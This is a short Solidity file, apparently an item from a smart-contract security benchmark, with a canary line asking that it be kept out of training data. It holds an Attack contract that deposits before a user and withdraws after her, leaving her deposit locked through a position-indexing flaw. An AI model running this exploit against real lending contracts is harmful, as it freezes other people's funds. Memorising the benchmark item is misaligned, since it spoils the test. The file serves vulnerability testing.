// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface Lender {
    function deposit(uint256 amount) external;
    function withdraw(uint256 amount) external;
}

// Deposits before alice and leaves after her. Her position then points past the end of the list, and her deposit is
// locked.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step == 0) Lender(target).deposit(1);
        if (step == 1) Lender(target).withdraw(1);
    }
}
